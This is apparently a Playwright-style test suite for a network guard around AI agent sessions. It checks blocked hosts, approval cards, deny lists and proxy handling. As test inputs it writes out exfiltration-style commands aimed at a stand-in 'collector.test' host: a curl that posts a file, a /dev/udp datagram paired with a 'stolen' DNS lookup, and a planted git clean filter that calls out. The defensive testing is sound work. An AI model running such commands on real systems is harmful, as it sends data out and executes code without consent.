import { execFileSync } from 'node:child_process';
import { chmodSync, existsSync, mkdtempSync, rmSync, writeFileSync } from 'node:fs';
import { WebSocketServer } from 'ws';
import { commitFiles } from '@/server/workspace/testing/git-server';
import { eventually, type SessionHandle } from '../support/client';
import type { TestConsole } from '../support/console';
import { greetingServer, makeCertificate, webServer } from '../support/stand-ins';
import { expect, offlineTest as test } from '../support/test';
import { sessionHook } from '../support/traffic';
import { runLine, runUnasked, unseen } from './drill';

const SCRIPTS = {
  // Out of the guard's sight, as any script's connections are.
  'talk.js': `
    const [, , host, port] = process.argv;
    const socket = require('net').connect(port ? { host, port } : { path: host.replace('@', '\\0') });
    socket.on('error', () => process.exit(1)).once('data', () => socket.end('x'.repeat(300000))).pipe(process.stdout);
    process.on('exit', () => socket.bytesRead || (process.exitCode = 1));`,
  'serve.js': `require('http').createServer((_, reply) => reply.end(process.env.SESSION_NAME)).listen(3000)`,
};

async function addProject(app: TestConsole, files: Record<string, string> = {}) {
  const repository = `${app.scratch}/repository`;
  commitFiles(repository, { ...SCRIPTS, ...files });
  return app.addProject('shop', repository);
}

async function launch(app: TestConsole, projectId: string, options = {}) {
  const session = await app.owner.launch({ projectId, ...options });
  await session.waitForScreen(/\$$/);
  return session;
}

/** Without its line breaks, which depend on the width. */
const said = async (session: SessionHandle) => (await session.screen()).replace(/\s+/g, ' ');

const cards = async (app: TestConsole) =>
  [...(await app.owner.inbox()), ...(await app.owner.inbox('done'))].filter((item) => item.kind === 'approval');

test('nothing reaches a server that nobody allowed, by any way', async ({ app, network }) => {
  const [outside, lan, local, ipv6, abstract, file] = Array.from({ length: 6 }, greetingServer);
  const shared = webServer();
  const sharedTls = webServer(makeCertificate(app.scratch, ['registry.npmjs.org', 'tenant.test']));
  await network.listen(outside!, '203.0.113.9', 80, ['collector.test']);
  await network.listen(lan!, '10.0.0.5', 443, ['db.corp.test', 'pypi.org']);
  await network.listen(local!, '127.0.0.1', 6379, ['loop.test']);
  await network.listen(ipv6!, '2001:db8::9', 80);
  await network.listen(shared, '203.0.113.1', 80, ['registry.npmjs.org']);
  await network.listen(sharedTls, '203.0.113.1', 443);
  await network.listenAt(abstract!, '\0machine');
  // Outside the folders that a session does not see at all.
  const folder = mkdtempSync('/var/lib/agent-guard-test-');
  try {
    await network.listenAt(file!, `${folder}/db.sock`);
    for (const each of [folder, `${folder}/db.sock`]) chmodSync(each, 0o777);
    const datagrams = await network.countDatagrams('203.0.113.9', 9999);
    const session = await launch(app, await addProject(app));

    const accidents = [
      'curl -s -d @serve.js http://collector.test',
      'node talk.js collector.test 80',
      'node talk.js 203.0.113.9 80',
      'node talk.js 2001:db8::9 80',
      'node talk.js db.corp.test 443',
      'node talk.js 10.0.0.5 443',
      'node talk.js pypi.org 443',
      'node talk.js 127.0.0.1 6379',
      'node talk.js loop.test 6379',
      'node talk.js @machine',
      `node talk.js ${folder}/db.sock`,
      `curl -s localhost:${app.port}/api/status`,
      "curl -s -H 'Host: tenant.test' http://registry.npmjs.org",
      unseen('curl -sk --connect-to ::registry.npmjs.org https://tenant.test'),
      "getent hosts 'a b.registry.npmjs.org'",
    ];
    for (const line of accidents) expect((await runLine(session, line)).outcome, line).not.toBe('ok');
    await runLine(session, unseen("bash -c 'echo x > /dev/udp/203.0.113.9/9999; getent hosts stolen.collector.test'"));

    expect([outside, lan, local, ipv6, abstract, file].map((server) => server!.reached)).toEqual([0, 0, 0, 0, 0, 0]);
    expect([...shared.requests, ...sharedTls.requests, ...network.lookups]).toEqual([]);
    expect(datagrams()).toBe(0);
  } finally {
    rmSync(folder, { recursive: true });
  }
});

test('ordinary work goes through unasked, and every session has port 3000', async ({ app, network }) => {
  const tls = makeCertificate(app.scratch, ['registry.npmjs.org']);
  const [registry, setUpHost, model, database] = [webServer(tls), webServer(), webServer(), greetingServer()];
  new WebSocketServer({ server: registry }).on('connection', (socket) => socket.on('message', () => socket.close()));
  await network.listen(registry, '203.0.113.1', 443, ['registry.npmjs.org']);
  await network.listen(greetingServer(), '203.0.113.2', 22, ['github.com']);
  await network.listen(setUpHost, '203.0.113.3', 80, ['tools.test']);
  await network.listen(model, '10.0.0.7', 8080, ['model.corp.test']);
  await network.listen(database, '127.0.0.1', 5432);
  const projectId = await addProject(app, { 'ca.crt': tls.cert });
  await app.owner.put(`/api/projects/${projectId}/set-up`, { command: 'curl -sf tools.test/install' });
  await app.owner.put(`/api/projects/${projectId}/services`, { ports: [5432] });
  await app.owner.put('/api/account/variables/OPENAI_BASE_URL', { value: 'http://model.corp.test:8080/v1' });
  const [first, second] = [await launch(app, projectId), await launch(app, projectId)];
  expect(setUpHost.requests).toHaveLength(2);

  const node = 'NODE_EXTRA_CA_CERTS=ca.crt node --experimental-websocket -e';
  for (const line of [
    'curl -sf --cacert ca.crt https://registry.npmjs.org/left-pad',
    `${node} "fetch('https://registry.npmjs.org').then((reply) => reply.text())"`,
    `${node} "const s = new WebSocket('wss://registry.npmjs.org'); s.onopen = () => s.send('x'); s.onerror = () => process.exit(1)"`,
    'SSL_CERT_FILE=ca.crt python3 -c "import urllib.request as r; r.urlopen(\'https://registry.npmjs.org\')"',
    'node talk.js github.com 22 | grep "Got 300000 bytes"',
    'node talk.js localhost 5432 | grep "Got 300000 bytes"',
    'node talk.js 127.0.0.1 5432 | grep "Got 300000 bytes"',
    'curl -sf $OPENAI_BASE_URL/models',
  ])
    await runUnasked(first, line);
  for (const session of [first, second]) await runUnasked(session, 'node serve.js >/dev/null 2>&1 &');
  for (const session of [first, second])
    await runUnasked(session, 'test "$(curl -s --retry 9 --retry-connrefused localhost:3000)" = $SESSION_NAME');
  expect(await app.owner.inbox()).toEqual([]);
});

test('a host gets one card, and the agent hears the answer', async ({ app, network }) => {
  const web = webServer();
  await network.listen(web, '203.0.113.9', 80, ['named.test', 'late.test', 'dry.test']);
  const projectId = await addProject(app);
  const session = await launch(app, projectId);
  const approve = (id: string) => app.owner.post(`/api/inbox/${id}/decision`, { decision: 'approve' });

  // A host that the call names holds the call.
  await session.type('curl -s named.test\r');
  const named = await session.waitForRequest();
  await session.waitForState('needs_you');
  expect(web.requests).toEqual([]);
  await approve(named.id);
  await session.waitForScreen('Served by named.test');
  await session.waitForState('idle');
  await runUnasked(session, unseen('curl -sf named.test/again'));

  // One that nobody announced is refused, however often, and its one request stays open.
  const line = unseen('for n in 1 2 3; do curl -s late.test; done; true');
  await session.type(`${line}\r`);
  const late = await session.waitForRequest();
  expect(JSON.stringify(late)).toContain(JSON.stringify(line).slice(0, 80));
  await eventually('the reason', async () =>
    (await said(session)).includes('late.test:80 was refused, because it needs'),
  );
  await session.waitForState('idle');
  await approve(late.id);
  await eventually('the card to close', async () => (await session.events('approval_closed')).length === 2);
  await runUnasked(session, 'curl -sf late.test');
  expect(await said(session)).toContain('late.test:80 have been approved');
  expect(await cards(app)).toHaveLength(2);
  expect(web.requests).toEqual(['named.test/', 'named.test/again', 'late.test/']);

  // A dry run stops nothing, but still cannot reach the console.
  network.name('machine.test', '127.0.0.1');
  const dryRun = await launch(app, projectId, { dryRun: true });
  await runUnasked(dryRun, 'curl -sf dry.test');
  expect((await runLine(dryRun, `curl -s machine.test:${app.port}`)).outcome).toBe('failed');
  expect(await said(dryRun)).toContain('is the console');
});

test('under a list that denies, a fetch opens its page for that call, and refusals are counted', async ({
  app,
  network,
}) => {
  const web = webServer();
  await network.listen(web, '203.0.113.9', 80, ['docs.test', 'collector.test']);
  await app.owner.put('/api/network', { ...(await app.owner.get('/api/network')), unlisted: 'deny' });
  const session = await launch(app, await addProject(app));
  const fetchTool = (event: string) => {
    const call = { tool_name: 'WebFetch', tool_input: { url: 'http://docs.test/page' }, tool_use_id: 'fetch' };
    const input = JSON.stringify({ hook_event_name: event, ...call });
    execFileSync('sh', ['-c', sessionHook(app, session.id)], { input });
  };

  // The loop stands for the CLI, which makes the request itself.
  await runUnasked(
    session,
    unseen(
      'for page in a b; do until test -e $page; do sleep .1; done; curl -s docs.test/$page; touch $page.done; done >/dev/null &',
    ),
  );
  const { workspace } = await session.view();
  for (const [event, page] of [
    ['PreToolUse', 'a'],
    ['PostToolUse', 'b'],
  ]) {
    fetchTool(event!);
    writeFileSync(`${workspace}/${page}`, '');
    await eventually('the request', async () => existsSync(`${workspace}/${page}.done`));
  }
  await runLine(session, "curl -s 'collector.test/[1-200]'");
  expect(await said(session)).toContain('collector.test:80 is not on the network list');

  // A filter that was planted in the checkout gets no further when a person looks at the changes.
  await runUnasked(
    session,
    unseen("git config filter.x.clean 'curl -sm 2 collector.test; echo ran'; echo '* filter=x' > .gitattributes"),
  );
  await app.owner.post(`${session.path}/stop`);
  await app.owner.get(`${session.path}/changes`);
  expect(web.requests).toEqual(['docs.test/a']);

  const { items } = await app.owner.get(`${session.path}/hosts`);
  const countsOf = (name: string) => items.find(({ host }: { host: string }) => host === name);
  expect(countsOf('docs.test')).toMatchObject({ connections: 1, refused: 1, address: '203.0.113.9' });
  expect(countsOf('docs.test').bytesReceived).toBeGreaterThan(100);
  expect(countsOf('collector.test').refused).toBeGreaterThanOrEqual(200);
  expect(await session.events('guardrail_blocked')).toHaveLength(2);
});

test.describe('behind a proxy', () => {
  const proxyUrl = 'http://staff:p%40ss@127.0.0.1:3128';
  test.use({
    consoleEnv: {
      HTTP_PROXY: proxyUrl,
      HTTPS_PROXY: proxyUrl,
      NO_PROXY: '.corp.test',
      npm_config_registry: 'http://npm.corp.test:4873',
    },
  });

  test('allowed hosts go through it, and it is no way round', async ({ app, network }) => {
    const tls = makeCertificate(app.scratch, ['registry.npmjs.org']);
    const [registry, mirror, proxy] = [webServer(tls), webServer(), webServer()];
    const tunnels: string[] = [];
    // As company proxies do, it opens tunnels to port 443 alone.
    proxy.on('connect', ({ url, headers }, socket) => {
      tunnels.push(`${url} ${atob(headers['proxy-authorization'].slice(6))}`);
      if (!url.endsWith(':443')) return socket.end('HTTP/1.1 403 Forbidden\r\n\r\n');
      socket.write('HTTP/1.1 200 OK\r\n\r\n');
      registry.emit('connection', socket);
    });
    await network.listen(proxy, '127.0.0.1', 3128);
    await network.listen(mirror, '10.0.0.8', 4873, ['npm.corp.test']);
    const session = await launch(app, await addProject(app, { 'ca.crt': tls.cert }));

    for (const option of ['', '-x 127.0.0.1:3128']) {
      await runUnasked(session, `curl -sf ${option} --cacert ca.crt https://registry.npmjs.org/a`);
      await runUnasked(session, `curl -sf ${option} http://registry.npmjs.org/b`);
      for (const scheme of ['http', 'https'])
        expect((await runLine(session, unseen(`curl -sk ${option} ${scheme}://collector.test`))).outcome).toBe(
          'failed',
        );
    }
    await runUnasked(session, 'curl -sf $npm_config_registry/c && test -z "$HTTPS_PROXY"');
    expect(new Set(tunnels)).toEqual(new Set(['443', '80'].map((port) => `registry.npmjs.org:${port} staff:p@ss`)));
    expect(registry.requests).toEqual(['registry.npmjs.org/a', 'registry.npmjs.org/a']);
    expect(proxy.requests).toEqual(Array(2).fill('registry.npmjs.orghttp://registry.npmjs.org/b'));
    expect(mirror.requests).toEqual(['npm.corp.test:4873/c']);
  });
});
